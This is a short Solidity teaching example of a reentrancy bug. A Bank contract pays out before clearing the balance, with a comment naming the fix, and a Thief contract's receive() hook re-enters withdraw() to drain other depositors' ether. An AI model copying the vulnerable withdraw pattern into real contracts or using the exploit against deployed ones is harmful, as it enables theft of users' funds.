// The thief deposits 1 ether and leaves with 3.
pragma solidity ^0.8.0;

contract Bank {
    mapping(address => uint256) public deposits;

    function deposit() external payable {
        deposits[msg.sender] += msg.value;
    }

    function withdraw() external {
        (bool paid, ) = msg.sender.call{value: deposits[msg.sender]}("");
        require(paid, "not paid");
        deposits[msg.sender] = 0; // Too late: move this above the call.
    }
}

contract Thief {
    function rob(Bank bank) external payable returns (uint256 loot) {
        bank.deposit{value: msg.value}();
        bank.withdraw();
        return address(this).balance;
    }

    receive() external payable {
        if (msg.sender.balance >= 1 ether && msg.value > 0) Bank(msg.sender).withdraw();
    }
}
